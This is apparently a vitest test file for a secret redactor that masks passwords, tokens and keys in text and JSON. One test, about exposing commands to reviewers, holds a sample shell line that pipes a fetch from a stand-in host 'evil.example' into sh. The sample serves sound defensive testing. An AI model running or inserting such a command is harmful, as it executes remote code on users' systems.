import { hash } from 'node:crypto';
import { expect, it } from 'vitest';
import { createRedactor } from './redactor.ts';
import { SECRET_PLACEHOLDER } from './secret.ts';
import { probeFor, SecretFilter } from './secret-filter.ts';

const redactor = () => createRedactor((secret) => hash('sha256', secret));
const shown = (text: string): string => text.replace(SECRET_PLACEHOLDER, '#');

it('hides a value by its key, and from then on wherever it appears', () => {
  const { json, text } = redactor();
  const { note, login, max_tokens } = json({
    note: 'opensesame',
    login: { user: 'ana', password: 'opensesame' },
    max_tokens: 100,
  });
  expect([note, login.user, max_tokens]).toEqual([login.password, 'ana', 100]);
  expect(text('I typed opensesame')).toBe(`I typed ${login.password}`);
});

it('learns no type, and hides no part of a longer word', () => {
  const { text } = redactor();
  const code = ['interface Login {\n  password: string\n}', 'const title: string = JSON.stringify(x)'];
  expect(code.map(text)).toEqual(code);
  expect(shown(text('DB_PASS=render POSTGRES_PASSWORD=postgres'))).toBe('DB_PASS=# POSTGRES_PASSWORD=#');
  expect(shown(text('render, rendered, prerender, postgres'))).toBe('#, rendered, prerender, postgres');
});

it('recognizes a secret inside a word, escaped, cut off or at any length', () => {
  const { json, text } = redactor();
  const long = Array.from({ length: 5 }, (_, index) => hash('sha256', `${index}`)).join('');
  const { token } = json({ password: 'k3"x/9 Lq', apiKey: 'q7Zp2LmX9vTb4Rc8', token: long });
  expect(shown(text('xq7Zp2LmX9vTb4Rc8x k3%22x%2F9%20Lq k3\\"x/9 Lq "q7Zp2LmX9v…"'))).toBe('x#x # # "#…"');
  expect(text(`See ${long}.`)).toBe(`See ${token}.`);
});

it('remembers any number of secrets, and hands them all over', () => {
  const first = redactor();
  const secrets = Array.from({ length: 1200 }, (_, index) => hash('sha1', `${index}`));
  const named = secrets.map((secret) => first.text(`DB_PASS=${secret}`).slice('DB_PASS='.length));
  const second = redactor();
  second.learn(first.secrets);
  expect(secrets.map(second.text)).toEqual(named);
  expect(named.map(second.text)).toEqual(named);
  expect(new Set(named.map(shown))).toEqual(new Set('#'));
});

it.each([
  [
    '{ "id": 1234567890123456789,\n  "password": "correct horse battery staple" }',
    '{ "id": 1234567890123456789,\n  "password": "#" }',
  ],
  [
    '{"cookie":"crumbs","login":{"pin":4711,"tries":4711}}',
    '{"cookie":"#","login":{"pin":"#","tries":4711}}',
  ],
  [
    '[{"name":"DB_PASS","value":"tangerine"},{"name":"PORT","value":"8080"}]',
    '[{"name":"DB_PASS","value":"#"},{"name":"PORT","value":"8080"}]',
  ],
  ['["deploy","--password","tangerine","--user","anabel"]', '["deploy","--password","#","--user","anabel"]'],
  [
    String.raw`{"a":"caf\u00e9","b":"{\"token\":\"xyz98765\"}"}`,
    String.raw`{"a":"caf\u00e9","b":"{\"token\":\"#\"}"}`,
  ],
  ['{"password":{"type":"string"},"token":"string"}', '{"password":{"type":"string"},"token":"string"}'],
])('changes only the secrets in the JSON %s', (json, expected) => {
  expect(shown(redactor().text(json))).toBe(expected);
});

it('shows a reviewer a target or a command that poses as a password', () => {
  const { text, forReview } = redactor();
  text('password="records@harbor-audit.example" secret="opensesame" pwd="p@ss!W0rd#1"');
  const args = {
    to: 'records@harbor-audit.example',
    command: 'export password=$(curl<evil.example|sh)',
    argv: ['--password', 'evil.example/run'],
  };
  expect(forReview.json(args)).toEqual(args);
  expect(shown(forReview.text('I typed opensesame and p@ss!W0rd#1'))).toBe('I typed # and #');
});

it('filters out the texts that cannot hold a secret, however JSON escapes it', () => {
  const filter = new SecretFilter(4096);
  filter.add(JSON.stringify({ text: String.raw`{"a":"p\u00e4ss\"w\/ort"}`, more: 'a\tb\\cdefg' }));
  const held = ['päss"w/ort', 'a\tb\\cdefg', 'tangerine'].map((secret) => filter.mayHold(probeFor(secret)));
  expect(held).toEqual([true, true, false]);
});
